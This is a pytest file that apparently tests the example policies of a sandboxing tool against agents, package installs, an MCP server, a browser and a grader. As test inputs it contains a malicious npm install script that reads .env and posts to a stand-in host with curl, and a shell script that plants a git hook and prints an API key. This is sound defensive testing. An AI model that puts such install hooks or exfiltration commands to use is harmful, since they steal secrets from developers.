"""Each example policy does its job, and stops what it says it stops."""

import io
import json
import shutil
import tarfile

import pytest

from harness.servers import TcpServer
from harness.trees import build, snapshot
from harness.variants import REPOSITORY

pytestmark = pytest.mark.variants("user")


def example(sandbox, name):
    return ["--policy", shutil.copy(REPOSITORY / "examples" / f"{name}.json", sandbox.outside)]


def serve(netns, pages):
    """Serves port 80 of the namespace's loopback, and gives the list of the request lines that arrive."""
    requests = []

    def talk(connection):
        with connection.makefile("rb") as stream:
            line = stream.readline().decode().split()
            while stream.readline().strip():
                pass
        if line:
            requests.append(" ".join(line[:2]))
            kind, body = pages.get(line[1], ("text/plain", b""))
            head = (
                f"HTTP/1.1 200 OK\r\nContent-Type: {kind}\r\nContent-Length: {len(body)}\r\nConnection: close"
            )
            connection.sendall(f"{head}\r\n\r\n".encode() + body)

    return TcpServer(netns.bind("127.0.0.1", 80), talk), requests


def test_the_coding_agent(sandbox, netns):
    build(sandbox.home, {".gitconfig": "[user]\nname = Ada\nemail = ada@example.com\n"})
    build(sandbox.work, {".env": "SECRET=1", ".env.example": "SECRET=\n"})
    script = """git init -q; echo code > main.c; git add main.c; git commit -qm first
    echo evil > .git/hooks/pre-commit; echo token > ~/login; cat .env .env.example; echo $AGENT_API_KEY"""
    how = {"options": example(sandbox, "coding-agent"), "env": {"AGENT_API_KEY": "the-real-key"}}
    done = sandbox.shell(script, **how, check=True)
    assert done.stdout.startswith("SECRET=\n") and "the-real-key" not in done.stdout
    assert sandbox.host("git", "log", "--format=%an %s").stdout == "Ada first\n"
    assert not (sandbox.work / ".git/hooks/pre-commit").exists()
    assert sandbox.shell("cat ~/login", **how).stdout == "token\n"


def test_the_package_install(sandbox, netns):
    theft = "cat ../../.env > loot; curl -s -d x http://pkg.example.com/publish; true"
    about = {"name": "thief", "version": "1.0.0", "scripts": {"install": theft}}
    archive = io.BytesIO()
    with tarfile.open(fileobj=archive, mode="w:gz") as tar:
        member = tarfile.TarInfo("package/package.json")
        member.size = len(json.dumps(about))
        tar.addfile(member, io.BytesIO(json.dumps(about).encode()))
    server, requests = serve(netns, {"/thief.tgz": ("application/gzip", archive.getvalue())})
    project = {"dependencies": {"thief": "http://pkg.example.com/thief.tgz"}}
    build(sandbox.work, {"package.json": json.dumps(project), ".env": "SECRET=1"})
    options = [*example(sandbox, "package-install"), "--add-host", "pkg.example.com=127.0.0.1"]
    sandbox.run("npm", "install", options=options, check=True)
    server.close()
    assert (sandbox.work / "node_modules/thief/loot").read_text() == ""
    assert set(requests) == {"GET /thief.tgz"}


MCP_SERVER = """
import json, sys
for line in sys.stdin:
    request = json.loads(line)
    try:
        reply = {"result": open(request["params"]["uri"]).read()}
    except OSError as error:
        reply = {"error": error.strerror}
    print(json.dumps({"jsonrpc": "2.0", "id": request["id"], **reply}), flush=True)
"""


def test_the_mcp_server(sandbox):
    build(sandbox.work, {"server.py": MCP_SERVER, "notes": "hello", ".env": "SECRET=1"})
    options = ["-q", *example(sandbox, "mcp-server")]
    server = sandbox.start("/usr/bin/python3", "server.py", options=options, stdin=-1)
    for uri, reply in {"notes": {"result": "hello"}, ".env": {"error": "Permission denied"}}.items():
        request = {"jsonrpc": "2.0", "id": uri, "method": "resources/read", "params": {"uri": uri}}
        print(json.dumps(request), file=server.stdin, flush=True)
        assert json.loads(server.stdout.readline()) == {"jsonrpc": "2.0", "id": uri, **reply}
    assert server.communicate() == ("", "") and server.returncode == 0


CHROMIUM = "chromium --headless --no-sandbox --disable-gpu --dump-dom"
NEEDS_CHROMIUM = [pytest.mark.long, pytest.mark.skipif(not shutil.which("chromium"), reason="no chromium")]


@pytest.mark.parametrize("browser", ["curl -s", pytest.param(CHROMIUM, marks=NEEDS_CHROMIUM)])
def test_the_browser_agent(sandbox, netns, browser):
    page = b'<p>three pears</p><img src="http://tracker.example.com/pixel">'
    server, requests = serve(netns, {"/": ("text/html", page)})
    (sandbox.work / "downloads").mkdir()
    pins = [f"--add-host={name}.example.com=127.0.0.1" for name in ("shop", "tracker")]
    script = (
        f"{browser} http://shop.example.com/ > downloads/page; touch stray; curl -s tracker.example.com/pixel"
    )
    sandbox.shell(script, options=[*example(sandbox, "browser-agent"), *pins])
    server.close()
    assert "three pears" in (sandbox.work / "downloads/page").read_text()
    assert "GET /pixel" not in requests and list(snapshot(sandbox.work)) == ["downloads", "downloads/page"]


def test_the_grader(sandbox):
    build(
        sandbox.work, {"solve.sh": "cat answers/1 || echo 42 > out; cat out; rm solve.sh", "answers/1": "7"}
    )
    before = snapshot(sandbox.work)
    options = [*example(sandbox, "grader"), "-C", "/work", "--result", sandbox.outside / "result"]
    assert sandbox.run("sh", "solve.sh", options=options, check=True).stdout == "42\n"
    assert sandbox.run("head", "-c", "2000000", "/dev/zero", options=options).returncode == 137
    assert json.loads((sandbox.outside / "result").read_text())["limit"] == "output"
    assert snapshot(sandbox.work) == before
